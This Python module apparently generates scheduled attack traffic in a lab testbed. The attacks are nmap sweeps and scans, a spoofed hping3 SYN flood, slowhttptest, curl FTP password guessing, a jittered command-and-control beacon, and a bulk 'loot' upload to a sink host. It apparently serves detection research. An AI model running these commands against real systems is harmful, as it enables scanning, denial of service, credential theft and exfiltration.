"""The attacks. Their rates are fixed; a longer run starts them later and keeps them up for longer."""

from dataclasses import dataclass
from pathlib import Path
from random import Random

from flowweir.testbed import plan

PROGRAMS = ("nmap", "hping3", "slowhttptest", "curl")
_CURL = ("curl", "--disable", "--silent", "--noproxy", "*", "--output", "/dev/null")
_NMAP = ("nmap", "-n", "-Pn", "-sS", "--send-ip", "--max-retries", "1")
_FLOOD_RATE = 500
_UPLOAD_RATE = 5_000_000
_BEACON_SECONDS, _BEACON_JITTER = 5, 0.2
_GUESS_SECONDS = 0.5

Step = tuple[float, tuple[str, ...]]  # Seconds into the run, and a command.


@dataclass(frozen=True)
class Attack:
    name: str
    source: str
    target: str  # An address or a network.
    steps: list[Step]
    sender: str | None = None  # The host that runs it, where the source is forged.


def attacks(seed: int, seconds: float, folder: Path) -> list[Attack]:
    """The first 30% of a run has none. `folder` gets the file to upload."""
    random = Random(seed)
    sweep = (*_NMAP, "-p", "445", "--min-rate", "50", "--max-rate", "100", plan.SERVER_NET)
    scan = (*_NMAP, "--top-ports", "1000", "--max-rate", "300", plan.WEB)
    slow = ("slowhttptest", "-H", "-c", "200", "-r", "50", "-i", "10", "-l", str(round(0.2 * seconds)))
    flood = (
        *("hping3", "-n", "-q", "-S", "-p", "80", "-s", str(random.randrange(1024, 20_000))),
        *("-i", f"u{1_000_000 // _FLOOD_RATE}", "-c", str(round(0.04 * seconds * _FLOOD_RATE))),
        *("--spoof", plan.FORGED, plan.WEB),
    )
    return [
        Attack("Beacon", plan.BEACONER, plan.CONTROLLER, _check_ins(random, 0.3 * seconds, seconds)),
        Attack("HostSweep", plan.SWEEPER, plan.SERVER_NET, [(0.35 * seconds, sweep)]),
        Attack("PortScan", plan.SCANNER, plan.WEB, [(0.42 * seconds, scan)]),
        Attack(
            "PasswordGuessing", plan.GUESSER, plan.FILES, _guesses(random, 0.48 * seconds, 0.68 * seconds)
        ),
        Attack(
            "SlowHttp", plan.SLOW_CLIENT, plan.WEB, [(0.55 * seconds, (*slow, "-u", f"http://{plan.WEB}/"))]
        ),
        Attack("Upload", plan.UPLOADER, plan.SINK, [(0.7 * seconds, _upload(0.1 * seconds, folder))]),
        Attack("SynFlood", plan.FORGED, plan.WEB, [(0.82 * seconds, flood)], sender=plan.FLOODER),
    ]


def _jittered(random: Random, begin: float, end: float, period: float, jitter: float) -> list[float]:
    times = [begin]
    while (due := times[-1] + period * random.uniform(1 - jitter, 1 + jitter)) < end:
        times.append(due)
    return times


def _check_ins(random: Random, begin: float, end: float) -> list[Step]:
    """Most get a short "nothing to do", and one in ten a task."""
    steps: list[Step] = []
    for due in _jittered(random, begin, end, _BEACON_SECONDS, _BEACON_JITTER):
        size = random.randrange(500, 4000) if random.random() < 0.1 else 48
        report = f"{random.getrandbits(4 * random.randrange(160, 200)):x}"
        url = f"http://{plan.CONTROLLER}:443/{size}"
        steps.append((due, (*_CURL, "--max-time", "10", "--data", report, url)))
    return steps


def _guesses(random: Random, begin: float, end: float) -> list[Step]:
    steps: list[Step] = []
    for due in _jittered(random, begin, end, _GUESS_SECONDS, 0.5):
        login = (
            f"{random.choice(('admin', 'root', 'backup'))}:{random.randrange(10 ** random.randint(4, 10))}"
        )
        steps.append((due, (*_CURL, "--max-time", "10", "--user", login, f"ftp://{plan.FILES}/")))
    return steps


def _upload(seconds: float, folder: Path) -> tuple[str, ...]:
    loot = folder / "upload.bin"
    with loot.open("wb") as file:
        file.truncate(round(seconds * _UPLOAD_RATE))
    limits = "--limit-rate", str(_UPLOAD_RATE), "--max-time", str(round(3 * seconds))
    return (*_CURL, *limits, "--header", "Expect:", "--upload-file", str(loot), f"http://{plan.SINK}:443/2")
